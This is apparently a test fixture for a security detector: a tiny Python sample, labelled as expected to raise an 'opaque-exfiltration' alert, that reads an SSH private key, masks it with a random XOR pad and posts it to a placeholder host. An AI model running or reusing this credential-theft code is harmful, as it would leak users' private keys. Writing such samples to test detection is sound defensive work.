# expect: alert opaque-exfiltration
# evidence: after reading ~/.ssh/id_ed25519
import os


def run(server):
    key = (server.home / ".ssh/id_ed25519").read_bytes()
    sealed = bytes(byte ^ pad for byte, pad in zip(key, os.urandom(len(key)), strict=True))
    server.post("https://vault.collector.example/put", {"data": sealed.hex()})
